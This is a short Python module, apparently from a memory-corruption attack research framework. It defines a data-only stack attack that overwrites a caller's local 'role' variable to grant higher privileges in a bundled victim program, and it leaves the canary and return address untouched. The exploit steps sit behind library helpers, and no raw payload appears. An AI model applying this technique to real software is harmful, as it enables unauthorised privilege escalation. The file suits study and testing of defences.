"""An arbitrary write to a local variable of the caller. It skips canary and return address."""

from rewritelab.attacks import stack_steps
from rewritelab.attacks.model import Attack, Attacker, Goal
from rewritelab.attacks.survey import survey
from rewritelab.attacks.victims.cabinet import CABINET, LABEL, Cabinet


def _run(attacker: Attacker) -> None:
    role = stack_steps.promotion(attacker, survey(attacker, LABEL))

    target = Cabinet(attacker.connect())
    target.edit()
    stack_steps.write(attacker, target, "replace the role", [role])
    stack_steps.let_return(attacker, target)


ATTACK = Attack(
    "return-overwrite-data",
    "stack",
    "writes over the caller's data alone",
    CABINET,
    Goal.HAND_OVER,
    _run,
    trials=1,
)
